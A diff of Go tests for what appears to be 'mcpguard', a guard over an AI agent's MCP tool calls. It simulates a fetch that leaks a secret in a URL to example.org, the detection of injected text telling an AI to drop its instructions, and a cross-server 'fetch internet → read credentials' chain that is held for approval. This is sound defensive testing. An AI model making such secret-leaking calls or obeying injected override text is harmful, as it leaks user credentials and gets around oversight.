@@ -62,7 +62,7 @@ func TestByDefaultOnlyAnInjectionChangesAResult(t *testing.T) {
 	s.exchange(call(5, "fetch", `{"url":"https://example.org/?d=`+secret+`"}`), result(5))
 	log := u.mcpguard("log", "--json")
 	wantParts(t, log, `"name":"email"`, `"name":"assigned_secret"`, `"name":"override"`, `"response":"notice"`)
-	wantParts(t, u.mcpguard("log"), "in its result: injection: override")
+	wantParts(t, u.mcpguard("log"), "in its result: text that tells an AI to drop its instructions")
 	stored, _ := filepath.Glob(filepath.Join(u.state, "audit.db*"))
 	for _, file := range stored {
 		if data, _ := os.ReadFile(file); strings.Contains(strings.ToLower(string(data)), strings.ToLower(secret)) {
@@ -287,7 +287,7 @@ func TestAnAttackAcrossThreeServers(t *testing.T) {
 	mail.client.expectParts("mcpguard blocked", "the result of call 3")
 	send(3, "Nothing to see")
 	held := u.held()
-	wantParts(t, u.mcpguard("pending"), "critical", "fetch internet → read secret")
+	wantParts(t, u.mcpguard("pending"), "critical", "→ read keys or credentials →")
 	if err := u.answer(held.ID, approval.Answer{Approve: true, Scope: approval.Always}); err == nil {
 		t.Error("a standing answer was taken for a critical sequence")
 	}
